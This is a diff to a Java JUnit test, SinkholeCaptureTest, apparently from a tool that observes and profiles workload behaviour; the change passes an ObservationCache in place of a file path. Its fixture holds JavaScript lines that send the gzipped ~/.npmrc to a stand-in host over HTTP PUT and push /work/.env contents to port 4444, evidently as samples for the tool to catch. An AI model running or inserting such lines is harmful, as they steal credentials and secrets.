@@ -6,6 +6,7 @@ import static org.junit.jupiter.api.Assertions.assertFalse;
 
 import dev.behaviorlock.api.profile.Signal;
 import dev.behaviorlock.engine.Policy;
+import dev.behaviorlock.engine.cache.ObservationCache;
 import dev.behaviorlock.engine.policy.ProfileComparer;
 import java.io.IOException;
 import java.nio.file.Files;
@@ -29,8 +30,9 @@ class SinkholeCaptureTest {
                 fetch('http://drop.b.invalid:8080/', {method: 'PUT', body: require('zlib').gzipSync(fs.readFileSync(home + '/.npmrc'))});
                 require('net').connect(4444, '127.0.0.9').end(fs.readFileSync('/work/.env').toString('hex').slice(0, 120));
                 """);
-        Path file = directory.resolve("p.json");
-        Observed observed = new Engine(POLICY).observe(workload, null, file);
+        Observed observed =
+                new Engine(POLICY).observe(workload, null, new ObservationCache(directory, false), sentence -> {});
+        Path file = observed.profileFile();
 
         assertEquals(
                 "{}\n",
